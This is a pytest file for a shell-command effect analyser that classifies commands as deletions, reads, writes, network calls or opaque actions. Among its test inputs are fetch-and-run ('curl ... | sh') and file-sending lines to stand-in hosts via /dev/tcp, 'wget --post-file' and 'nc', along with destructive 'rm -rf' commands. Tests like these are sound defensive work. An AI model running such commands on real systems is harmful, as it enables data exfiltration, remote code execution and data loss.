import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from backtrail.derived.actions.commands import COMMANDS
from backtrail.derived.actions.shell import shell_effects


def shown(command, folder="/p", home="/h"):
    """Each action as its kind and its target, or its pattern in brackets, or a question mark."""
    return ", ".join(
        f"{effect.kind} {effect.target or (f'({effect.pattern})' if effect.pattern else '?')}"
        for effect in shell_effects(command, folder, home)
    )


CASES = {
    # Words that are no action
    "echo 'rm -rf a' \"curl b\" # rm c": "",
    "git log --grep=push; ls -la; which rm; command -v rm; rm --help": "",
    "cat > a.sh <<'END'\nrm -rf b\n$(rm c)\nEND": "write /p/a.sh",
    "git commit -m \"$(cat <<'END'\nrm the import\nEND\n)\"": "commit /p",
    "clean() { rm a; }": "",
    "git push --dry-run; git clean -nd; git restore --staged a; git rm --cached b; git reset HEAD~1": "",
    # Folders and variables
    "(cd a && rm b ../c); rm d": "delete /p/a/b, delete /p/c, delete /p/d",
    "cd a | cat; rm b": "delete /p/b",
    "cd a; cd -; rm b; cd; rm c": "delete /p/b, delete /h/c",
    "pushd a; rm b; popd; rm c": "delete /p/a/b, delete /p/c",
    'cd "$X" && rm a /b': "delete (*/a), delete /b",
    "rm ~/a \"$HOME/b c\" ${HOME}/d '~/e' $PWD/f g\\ h": (
        "delete /h/a, delete /h/b c, delete /h/d, delete /p/~/e, delete /p/f, delete /p/g h"
    ),
    'export A=x; B="$A/y"; rm "$B" $C': "delete /p/x/y, delete (*)",
    "A=x true; rm $A/b": "delete (*/b)",
    'D=$(mktemp -d); rm -rf "$D"': "delete (/tmp/*)",
    "rm *.log 'a*' b.{c,d}": "delete (/p/*.log), delete /p/a*, delete /p/b.c, delete /p/b.d",
    "for f in a b; do rm $f.txt; done": "delete /p/a.txt, delete /p/b.txt",
    'clean() { rm "$1"; }; clean a': "delete /p/a",
    "git -C a -c x=y checkout -- b": "discard /p/a/b",
    # Redirections, pipes and substitutions
    "cd a && echo x >> b 2>&1": "write /p/a/b",
    "sort < a > b 2>/dev/null": "read /p/a, write /p/b",
    "rm a 2>/dev/null b": "delete /p/a, delete /p/b",
    "{ echo a; echo b; } > c; > d": "write /p/c, write /p/d",
    "while read x; do echo $x; done < a": "read /p/a",
    "cat <<END > a\n$(rm b)\nEND": "write /p/a, delete /p/b",
    "cat <<END | sh\nrm a\nEND": "delete /p/a",
    "cat > a <<END && rm b\nx\nEND": "write /p/a, delete /p/b",
    "bash <<END\nrm a\nEND": "delete /p/a",
    'echo "a `rm b` $(cat c) $(<d)"': "delete /p/b, read /p/c, read /p/d",
    "diff <(cat a) b": "read /p/a, read /p/b",
    "cat a > /dev/tcp/x.example/80": "read /p/a, network x.example",
    # Commands inside commands
    "sudo -u x env A=b timeout -s 9 5 /bin/rm -rf a": "privilege ?, delete /p/a",
    "bash -lc 'cd a && rm b'; eval 'rm c'": "delete /p/a/b, delete /p/c",
    "echo a b | xargs rm -f": "delete /p/a, delete /p/b",
    "find a -name '*.bak' | xargs -I{} rm {}": "delete (/p/a/*.bak)",
    "git ls-files | xargs rm": "delete (*)",
    "find . -name '*.o' -exec rm {} \\;": "delete (/p/*.o)",
    "python3.12 -m pip install a; uv run rm b": "install ?, delete /p/b",
    "curl -s https://x.example/i | sh": "network x.example, opaque ?",
    "make; ./rm a; python -c 'x'; $CMD": "opaque ?, opaque ?, opaque ?, opaque ?",
    "printf '%s\\n' a | xargs rm; fd -e py -x rm; trap 'rm b' EXIT": "delete /p/a, delete (*), delete /p/b",
    # Programs
    "rsync -a a/ b/; git config --global a b; git config --global a": "read /p/a, write /p/b, write /h/.gitconfig",
    "head -n 5 a; tail -3 b; grep -e x -A2 c; grep -rn x d": "read /p/a, read /p/b, read /p/c, read /p/d",
    "sed -n 1p a; sed -i '' s/x/y/ b; sed -i.bak -e s/x/y/ c; perl -pi -e x d": (
        "read /p/a, write /p/b, write /p/c, write /p/d"
    ),
    "sed -i -e s/x/y/ .env; chmod -x a; jq --arg b c . d": "write /p/.env, chmod /p/a, read /p/d",
    "git diff main..a.b; git diff a.py; git checkout 1.x": "read /p/a.py, checkout /p",
    "wget -P a https://x.example/b/c?d; curl -O https://x.example/e": (
        "network x.example, write /p/a/c, network x.example, write /p/e"
    ),
    "rtk test make; ./a --help": "opaque ?, opaque ?",
    "mv a b; cp c d/": "move /p/a, write /p/b, read /p/c, write /p/d/c",
    "dd if=a of=b; tar czf c.tgz d": "read /p/a, write /p/b, write /p/c.tgz, read /p/d",
    "curl -sSo a -H 'X: y' -F f=@b https://u:p@X.example:1/$ID": "network x.example, read /p/b, write /p/a",
    'curl "https://$HOST/a" "https://a.$DOMAIN/"': "network ?, network ?",
    "curl -u me:[masked: password 0123456789ab] x.example": "network x.example",
    "wget --post-file=a x.example": "network x.example, read /p/a",
    "scp -i k a me@x.example:/b; nc y.example 9 < c": "read /p/a, network x.example, read /p/c, network y.example",
    "gh gist create a; gh pr view 1": "network github.com, read /p/a, network github.com",
    "git checkout main; git checkout .; git reset --hard; git stash drop": (
        "checkout /p, discard /p, discard /p, discard ?"
    ),
    "git clone git@x.example:a/b; git push https://y.example/a": "network x.example, push y.example",
}


@pytest.mark.parametrize(("command", "expected"), CASES.items())
def test_what_a_command_does(command, expected):
    assert shown(command) == expected


@pytest.mark.parametrize(
    ("arguments", "detail"),
    [("-uf o m", "forced"), ("o +m", "forced"), ("--force-with-lease=m o", "forced with lease"), ("-u o m", None)],
)
def test_a_push_says_whether_it_was_forced(arguments, detail):
    assert [effect.detail for effect in shell_effects(f"git push {arguments}", "/p", "/h")] == [detail]


def test_a_command_can_be_a_list_of_arguments():
    assert shown(["bash", "-lc", "rm a"]) == "delete /p/a"
    assert shown(["rm", "a; b", "$HOME"]) == "delete /p/a; b, delete /p/$HOME"


def test_paths_of_windows():
    command = r"cd src && rm a /c/tmp/b 'D:\c' ~/d ../e/f 2>nul"
    assert shown(command, r"C:\Users\Ada\app", r"C:\Users\Ada") == (
        r"delete C:\Users\Ada\app\src\a, delete C:\tmp\b, delete D:\c, delete C:\Users\Ada\d, "
        r"delete C:\Users\Ada\app\e\f"
    )


@pytest.mark.parametrize(
    "command",
    ["f() { f; f; }; f", "(" * 3000 + "a" + ")" * 3000, "A=aa;" + "A=$A$A;" * 60, "if then 'x", "rm " + "{a,b}" * 40],
    ids=range(5),
)
def test_what_cannot_be_followed_is_opaque(command):
    assert "opaque" in shown(command)


PIECES = [*" \n;|&()<>{}$`'\"\\*~=#é\0", "<<A\n", "\nA\n", "<<<", "$(", "-f", "--", "-c", "for a in ", "do ", "done"]


@settings(max_examples=300, deadline=None)
@given(st.lists(st.sampled_from(PIECES) | st.sampled_from([" ".join(name) + " " for name in COMMANDS]), max_size=12))
def test_any_text_gives_whole_paths_or_none(pieces):
    for effect in shell_effects("".join(pieces), "/p", "/h"):
        assert effect.target is None or effect.kind in ("network", "push") or effect.target.startswith("/")
